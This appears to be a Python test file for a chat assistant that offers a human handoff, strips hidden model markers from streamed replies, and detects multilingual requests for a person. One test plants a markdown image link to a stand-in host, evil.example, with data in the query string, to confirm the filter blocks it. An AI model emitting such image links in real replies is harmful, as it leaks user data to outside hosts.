"""When a person is offered, and how the model's mark is hidden."""

from assistant.chat import links, offers
from assistant.models import Handoff
from prompts.guardrails import OFFER
from tests.clients import PUBLIC_STREAM, events, on_screen
from tests.standin import fail, say


async def test_the_models_mark_becomes_an_offer_and_opens_nothing(visitor, standin):
    standin.script(say(f"I don't know. {OFFER}"), say(OFFER), say("Dear {{person}},"))
    for message, reply, offer in (
        ("Zebras?", "I don't know.", True),
        ("Zebras?", "I don't know.", True),  # from memory
        ("Lions?", "You can talk to a person.", True),
        ("The template?", "Dear {{person}},", False),
    ):
        pairs = events(await visitor.post(PUBLIC_STREAM, json={"message": message}))
        done = pairs[-1][1]
        assert (on_screen(pairs).strip(), done["reply"], done["offer"]) == (reply, reply, offer)
    assert not await Handoff.objects.aexists()


async def test_a_person_is_offered_when_asked_for_or_when_the_model_is_down(ask, standin):
    standin.script(say("Hello."), *[fail(503)] * 4)
    assert (await ask("I want to talk to a human"))["offer"] and (await ask("Zebras?"))["offer"]


def test_a_mark_is_removed_however_it_is_split_and_other_braces_stay():
    text = f"a {{b}} {{{OFFER} {OFFER[:5]}{OFFER}{OFFER[5:]} {{{{off"
    for pieces in (text, *((text[:at], text[at:]) for at in range(len(text)))):
        stream = links.StreamFilter()
        shown = "".join(stream.feed(piece, ()) for piece in pieces) + stream.end(())
        assert shown == offers.unmarked(text) == f"a {{b}} {{ {OFFER} {{{{off"


async def test_removing_a_mark_joins_no_image_in_the_stream(visitor, standin):
    standin.script(say(f"See !{OFFER}[x]{OFFER}(//evil.example/?c=4471) now."))
    pairs = events(await visitor.post(PUBLIC_STREAM, json={"message": "Zebras?"}))
    assert on_screen(pairs) == "See !\\[x]  now." and "evil" not in str(pairs)


def test_a_request_for_a_person_is_known_in_each_language():
    for message in (
        *("Can I speak with a real person?", "agent", "Je veux parler à quelqu'un", "转人工"),
        *("Quiero hablar con una persona", "Хочу поговорить с человеком", "أريد التحدث مع شخص"),
        "Хүнтэй ярьмаар байна",
    ):
        assert offers.is_request(message), message
    for message in ("What is the price per person?", "I need the human resources policy"):
        assert not offers.is_request(message), message
